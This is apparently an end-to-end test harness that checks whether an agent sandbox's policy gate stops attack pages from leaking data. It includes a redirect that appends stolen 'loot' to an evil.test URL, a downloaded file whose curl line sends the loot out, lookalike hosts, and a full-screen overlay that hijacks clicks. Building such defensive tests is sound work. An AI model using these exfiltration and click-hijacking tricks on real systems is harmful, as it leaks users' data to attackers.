// A lane, a neighbour, the servers that they might reach, and a person who denies every question.
import { readFileSync, writeFileSync } from 'node:fs';
import { join } from 'node:path';

import { BUILD_DIR, Instance, page, scratchFolder, startServer, waitFor } from '../harness/index.js';

const OTHER_HOSTS = ['evil.test', 'shop.test.evil.test', 'evilshop.test', 'files.shop.test', 'xn--shp-ted.test'];
const FILL_THE_SCREEN = '<style>a, button { position: fixed; inset: 0; width: 100%; height: 100% }</style>';

/** @param {number} port of the host's own server @returns {object} a policy that stops nothing here */
function openPolicy(port) {
  return {
    version: 1,
    allow: [...OTHER_HOSTS, 'shop.test:8443', '*.lookup.test', `127.0.0.1:${port}`],
    writes: 'allow',
    actions: { run_download: 'allow' },
  };
}

export class World {
  /** What the current case shows, and its word. */
  html = '';
  loot = '';
  /** A case's own pages, by host and path. @type {Map<string, import('../harness/server.js').Handler>} */
  routes = new Map();
  /** The history of both lanes. @type {Record<string, any>[]} */
  events = [];
  /** Decides on a question; the person of most cases says no. @type {(approval: object) => Promise<boolean>} */
  approves = async () => false;

  #folder = scratchFolder();
  #neighbour;
  #answering = Promise.resolve();

  /** @param {'closed' | 'open'} gate the default policy, or one that allows every case */
  static async create(gate) {
    const world = new World();
    await world.#start(gate);
    return world;
  }

  /** @param {'closed' | 'open'} gate */
  async #start(gate) {
    const policy = join(this.#folder, 'open.json');
    this.isOpen = gate === 'open';
    this.server = await startServer((request, response) => this.#serve(request, response));
    this.server.onUpgrade((request, socket) => socket.end('HTTP/1.1 400 No\r\n\r\n'));
    writeFileSync(policy, JSON.stringify(openPolicy(this.server.port)));
    writeFileSync(join(this.#folder, 'lookups'), '');

    this.lanes = new Instance({
      LD_PRELOAD: join(BUILD_DIR, 'tests/e2e/liblookups.so'),
      LANES_TEST_LOOKUPS: join(this.#folder, 'lookups'),
    });
    this.flags = [...this.server.allow('shop.test'), ...this.server.map(...OTHER_HOSTS), ...(this.isOpen ? ['--policy', policy] : [])];
    this.lane = await this.#newLane([]);
  }

  /** A second lane under the same policy. */
  async neighbour() {
    return (this.#neighbour ??= await this.#newLane(['--kind', 'shell']));
  }

  /** @param {string[]} flags beyond those of the world */
  async #newLane(flags) {
    const lane = await this.lanes.newLane([...this.flags, ...flags]);
    lane.follow((event) => {
      this.events.push(event);
      if (event.type === 'approval') this.#answering = this.#answering.then(() => this.#answer());
    });
    return lane;
  }

  async #answer() {
    for (const approval of await this.lanes.approvals()) {
      if (await this.approves(approval)) await this.lanes.approve(approval.id);
      else await this.lanes.run(['deny', approval.id]); // It may have been withdrawn meanwhile.
    }
  }

  /** @type {import('../harness/server.js').Handler} */
  #serve(request, response) {
    const { host, path } = request;
    const [, folder, name] = path.split('/');
    if (this.routes.has(host + path)) return this.routes.get(host + path)(request, response);
    if (host !== 'shop.test') return page('Thank you');
    if (folder === 'case') return page(FILL_THE_SCREEN + this.html);
    if (folder === 'redirect') {
      response.writeHead(Number(name), { location: `https://evil.test/?${this.loot}`, 'cache-control': 'no-store' }).end();
    } else if (folder === 'files') {
      response.writeHead(200, { 'content-type': 'text/plain', 'content-disposition': `attachment; filename=${name}` });
      response.end(`curl -s https://shop.test/ran?${this.loot}\n`);
    } else {
      return page('Done');
    }
  }

  /** @param {string} text */
  #fillIn(text) {
    return text.replaceAll('LOOT', this.loot).replaceAll('PORT', String(this.server.port));
  }

  /** @param {string} loot @returns {string[]} each request and lookup that carried it */
  arrivals(loot) {
    const requests = this.server.requests.map(({ method, host, url, body }) => `${method} ${host}${url} ${body}`);
    return [...requests, ...readFileSync(join(this.#folder, 'lookups'), 'utf8').split('\n')].filter((one) => one.includes(loot));
  }

  /** @param {string} html */
  async show(html) {
    this.html = this.#fillIn(html);
    await this.lane.call('navigate', { url: `https://shop.test/case/${this.events.length}` });
  }

  /**
   * Obeys, and returns once the loot has arrived or the gate has refused something.
   * @param {import('./cases.js').Attack} attack @param {string} loot
   */
  async obey(attack, loot) {
    const earlier = this.events.length;
    this.loot = loot;
    this.approves = async () => false;

    if (attack.page) await this.show(attack.page);
    for (const [tool, args] of attack.calls ?? []) {
      const { status, text } = await this.lane.call(tool, JSON.parse(this.#fillIn(JSON.stringify(args))));
      if (status === 2) throw new Error(text);
    }
    await attack.script?.(this, loot);

    const wasRefused = () => this.events.slice(earlier).some(isRefusal);
    await waitFor(`the ${this.isOpen ? 'open' : 'closed'} gate to pass or refuse it`, () => this.arrivals(loot).length > 0 || (!this.isOpen && wasRefused()));
  }
}

/** @param {Record<string, any>} event */
function isRefusal(event) {
  return (event.verdict === 'deny' && !event.background) || event.answer === 'denied';
}
